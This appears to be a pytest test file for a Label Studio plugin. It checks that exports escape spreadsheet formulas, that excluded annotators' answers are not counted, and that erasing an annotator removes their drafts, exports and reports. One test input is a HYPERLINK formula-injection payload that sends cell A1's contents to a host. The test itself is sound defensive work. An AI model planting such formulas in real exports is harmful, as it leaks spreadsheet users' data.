"""What Label Studio's own export and drafts hold of a study."""

import csv
import io
from importlib import import_module

import pytest

from stumper._api.studies import DEFINITION
from tests.studies.people import catch_up, people, stump

MIGRATION = "stumper_plugin.migrations.0010_excluded_annotations"
FORMULA = '=HYPERLINK("http://127.0.0.1/?"&A1, "x")'


def table(response, delimiter=","):
    return list(csv.DictReader(io.StringIO(response.raise_for_status().text), delimiter=delimiter))


def snapshot(manager, project):
    route = f"/api/projects/{project}/exports/"
    route += str(manager.post(route, json={}).json()["id"])
    manager.post(f"{route}/convert", json={"export_type": "CSV"}).raise_for_status()
    return f"{route}/download?exportType=CSV"


@pytest.mark.parametrize("answer", [FORMULA, "+1 more", "@home", "-a"])
def test_an_answer_is_no_formula(server, new_study, answer):
    study, manager = new_study(server, writers=1), server.as_manager()
    [writer] = people(study, 1)
    stump(study, writer, '=1+1, or "2"?', answer)
    route = f"/api/projects/{writer.project}/export?exportType="
    for [row] in (
        table(manager.get(f"{route}CSV")),
        table(manager.get(f"{route}TSV"), "\t"),
        table(manager.get(snapshot(manager, writer.project), headers={"Range": "bytes=9-"})),
    ):
        assert row["answer"] == f"'{answer}"
        assert not [cell for cell in row.values() if cell.startswith(("=", "+", "-", "@"))]
    assert manager.get(f"{route}JSON_MIN").json()[0]["answer"] == answer


def test_an_excluded_persons_answers_do_not_count(each_server, new_study):
    study, manager = new_study(each_server, writers=2), each_server.as_manager()
    kept, careless = people(study, 2, "write")
    stump(study, kept, "Which?", "kept")
    task = stump(study, careless, "What?", "careless")

    def counted():
        catch_up(study)
        rows = table(manager.get(f"/api/projects/{kept.project}/export?exportType=CSV"))
        counts = each_server.sql(
            f"SELECT total_annotations, cancelled_annotations FROM task WHERE id = {task['id']}"
        )
        return sorted(row["answer"] for row in rows), counts

    study.annotator("annotator-2").exclude()
    assert counted() == (["kept"], [(1, 1)])
    # A release left such a copy as it was.
    each_server.sql("UPDATE task_completion SET was_cancelled = FALSE")
    each_server.sql("UPDATE task SET total_annotations = 2, cancelled_annotations = 0")
    for statement in import_module(MIGRATION).Migration.operations[0].sql:
        each_server.sql(statement)
    assert counted() == (["kept"], [(1, 1)])
    study.annotator("annotator-2").include()
    assert counted() == (["careless", "kept"], [(2, 0)])


@pytest.mark.parametrize("database", ["server", "postgres_server"])
def test_erasing_reaches_drafts_exports_and_the_dashboards_report(request, database, new_study):
    # Label Studio logs a traceback for a 404, which `each_server` would not allow.
    each_server = request.getfixturevalue(database)
    study, manager = new_study(each_server, writers=1, verifiers=1), each_server.as_manager()
    writer, verifier = people(study, 2)
    task = stump(study, writer, "Erasable question?", "erasable answer")["id"]
    project, [annotation] = writer.project, manager.get(f"/api/tasks/{task}/annotations/").json()
    verifier.answer(verifier.next_task(), "other", "yes")
    catch_up(study)
    # Label Studio's editor saves these by itself, when a manager opens an answer or copies it.
    for route in (f"/api/tasks/{task}/annotations/{annotation['id']}/drafts", f"/api/tasks/{task}/drafts"):
        manager.post(route, json={"result": annotation["result"]}).raise_for_status()
    for each in (project, verifier.project):
        manager.get(f"/api/projects/{each}/export?exportType=CSV").raise_for_status()
    download = snapshot(manager, project)
    (report := each_server.home / "reports" / DEFINITION.call(study._remote)["uid"]).mkdir(parents=True)
    (report / "report.html").write_text("Erasable question?")

    def holders():
        files = [path for path in each_server.home.rglob("*") if path.is_file() and "sqlite" not in path.name]
        return [path.name for path in files if b"rasable" in path.read_bytes()]

    assert len(holders()) >= 5
    study.annotator("annotator-1").erase()
    assert holders() == []
    assert "rasable" not in each_server.everything()
    assert manager.get(download).status_code == 404
